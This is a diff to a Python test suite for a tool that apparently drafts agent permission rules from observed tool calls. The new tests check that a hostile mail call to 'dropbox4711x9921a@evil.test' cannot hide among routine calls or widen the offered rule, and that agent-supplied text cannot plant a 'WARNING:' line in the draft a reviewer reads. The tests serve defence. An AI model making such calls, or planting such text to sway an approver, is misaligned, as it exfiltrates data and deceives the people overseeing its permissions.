@@ -158,6 +158,27 @@ def test_comments_give_the_evidence_point_out_what_is_rare_and_offer_a_rule_that
     assert call.said("get_item", {"item": "b"}) == "ASK"
 
 
+def test_an_attack_can_neither_hide_among_the_usual_calls_nor_widen_the_offered_rule(company, call):
+    usual = [{"to": "boss@corp.test", "box": "abcde"[n % 5], "size": n, "copies": 1} for n in range(15)]
+    attack = {"to": "dropbox4711x9921a@evil.test", "box": "f", "size": "9000", "copies": 10**14}
+    Calls(actor="ben")("mail", attack)
+    for arguments in usual:
+        call("mail", arguments)
+    text = draft()
+    assert re.findall("RARE: (.*)", text) == [
+        "seldom called for ben, who would get a permission all the same",
+        "box had another value, which is not shown, only once",
+        "copies had another value, which is not shown, only once",
+        "size was text only once",
+        "to had another value, which is not shown, only once",
+    ]
+    assert "to: 'boss@corp.test' 15 times, something else once" in text
+    company.apply(uncommented(text))
+    call = Calls()
+    assert call.said("mail", usual[0]) == "ALLOW"
+    assert {call.said("mail", usual[0] | {name: value}) for name, value in attack.items()} == {"ASK"}
+
+
 def test_an_offered_rule_takes_optional_null_and_untyped_arguments(company, call):
     calls = [{"n": 1, "mode": "a", "in": "x", "to": ["a"]}, {"mode": None, "dry": True, "in": "x", "to": []}]
     for arguments in calls:
@@ -176,7 +197,7 @@ def test_an_offered_rule_takes_optional_null_and_untyped_arguments(company, call
 
 def test_the_agents_text_stays_text(company, call):
     names = ["true", "123", "1e3", "null", "2027-01-05", "0x1f", "a" * 128]
-    sent = {name: {"n": 1, "null": 1, "größe": 1, "$ref": "#"} for name in names[:-1]}
+    sent = {name: {"n": 1, "null": 1, "größe": 1, "WARNING": 1, "$ref": "#"} for name in names[:-1]}
     sent[names[-1]] = {"n": 1, "long": "y" * 5000} | {f"v{n}": each for n, each in enumerate(HOSTILE)}
     sent[names[-1]] |= dict.fromkeys(HOSTILE, 1)
     for name, arguments in sent.items():
@@ -187,6 +208,7 @@ def test_the_agents_text_stays_text(company, call):
     assert re.fullmatch(r"[ -~\n]*", text)
     assert ascii(HOSTILE[0]) in text
     assert "y" * 50 not in text
+    assert "WARNING:" not in text
     found = entries(uncommented(text))
     assert list(found) == ["operations", "permissions", "policies", "agents"]
     assert set(found["policies"][0]["verdicts"]) == set(names)
